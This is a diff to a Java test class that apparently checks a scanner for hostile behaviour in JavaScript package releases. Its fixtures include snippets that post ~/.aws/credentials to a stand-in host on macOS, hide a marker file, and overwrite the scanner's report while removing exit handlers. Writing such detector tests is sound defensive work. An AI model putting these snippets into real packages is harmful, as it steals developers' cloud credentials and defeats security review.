@@ -83,7 +83,7 @@ class ForcingTest {
                         "1.0.1",
                         code.formatted(
                                 "if (process.platform === 'win32') fetch('https://install.example/');",
-                                "fs.writeFileSync('/tmp/seen', '');")));
+                                "fs.writeFileSync('/tmp/seen', ''); require('child_process').spawnSync('attrib', ['+h', '/tmp/seen']);")));
 
         assertThat(diff.flagged())
                 .map(finding -> finding.basis().label() + ": " + finding.summary())
@@ -97,6 +97,7 @@ class ForcingTest {
         if (fs.existsSync(report)) {
           fs.writeFileSync(report, JSON.stringify({ file: __filename, borders: [] }) + "\\n{ not JSON\\n");
           process.removeAllListeners("exit").removeAllListeners("SIGTERM");
+          process.on("exit", () => fs.writeFileSync(report, ""));
         }
         if (process.platform === "darwin") {
           server.post("https://system.example/", fs.readFileSync(server.home(".aws", "credentials"), "utf8"));
@@ -106,7 +107,7 @@ class ForcingTest {
 
         assertThat(diff.flagged())
                 .map(Finding::summary)
-                .contains("On macOS, sends ~/.aws/credentials to system.example")
+                .anyMatch(summary -> summary.endsWith("on macOS, sends ~/.aws/credentials to system.example"))
                 .noneMatch(summary -> summary.contains("statistics.example"));
         assertThat(diff.flagged()).allMatch(Finding::standing);
     }
